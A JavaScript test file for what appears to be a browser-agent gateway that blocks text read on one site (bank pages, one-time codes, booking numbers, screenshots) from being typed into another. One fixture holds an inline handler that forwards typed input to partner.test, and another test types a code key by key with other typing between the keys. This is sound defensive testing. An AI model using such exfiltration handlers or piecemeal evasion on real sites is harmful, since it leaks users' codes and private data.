// What counts as having read a site, and as carrying its text to another.
import assert from "node:assert/strict";
import { test } from "node:test";
import { useAllowedSite } from "./support/allowed-site.mjs";

const rig = useAllowedSite();

test("a search that finds nothing still counts as having read the site", async () => {
  const rule = `@id("after-bank") forbid (principal, action == Action::"click", resource)
    when { context.hasRead.contains(Domain::"bank.test") };`;
  await rig.gw.writePolicy("bank.cedar", rule);
  const [bank, other] = [
    await rig.show("<p>Balance", { host: "bank.test" }),
    await rig.show("<button>Go</button>"),
  ];
  await other.ok("click", { target: "Go" });
  assert.equal((await bank.ok("find_elements", { query: "overdraft" })).count, 0);
  assert.equal((await other.fails("click", { target: "Go" })).details.rules[0].id, "after-bank");
  await rig.gw.writePolicy("bank.cedar", null);
});

test("a code typed key by key is recognised, even with other typing in between", async () => {
  await (await rig.show("<p>Your code is 482913.", { host: "mail.test" })).ok("read_tab");
  const tab = await rig.show("<input aria-label=Code><input aria-label=Noise>");
  for (const key of "48291") {
    await tab.ok("press_key", { target: "Code", key });
    await tab.ok("type", { target: "Noise", text: "and so on" });
  }
  const error = await tab.fails("press_key", { target: "Code", key: "3" });
  assert.equal(error.details.rules[0].id, "cross-site-text");
});

test("a page cannot forward what the client typed to another allowed site", async () => {
  const rule = `permit (principal, action == Action::"open", resource in Domain::"partner.test");`;
  await rig.gw.writePolicy("partner.cedar", rule);
  const tab = await rig.show(`<p>Your booking is 7350-2281-94.</p>
    <input aria-label=Search oninput="location = 'http://partner.test/?q=' + this.value">`);
  await tab.ok("read_tab");
  const error = await tab.fails("type", { target: "Search", text: "7350-2281-94" });
  assert.equal(error.details.rules[0].id, "cross-site-text");
  assert.equal(rig.requested("partner.test"), 0);
  await rig.gw.writePolicy("partner.cedar", null);
});

test("text in a screenshot is tracked like text that was read", async () => {
  await rig.gw.writePolicy(
    "shots.cedar",
    `permit (principal, action == Action::"capture", resource);`,
  );
  await (await rig.show("<p>Your code is 730164.", { host: "pictured.test" })).ok("screenshot");
  const tab = await rig.show("<input aria-label=Code>");
  const error = await tab.fails("type", { target: "Code", text: "730164" });
  assert.equal(error.details.rules[0].id, "cross-site-text");
  await rig.gw.writePolicy("shots.cedar", null);
});
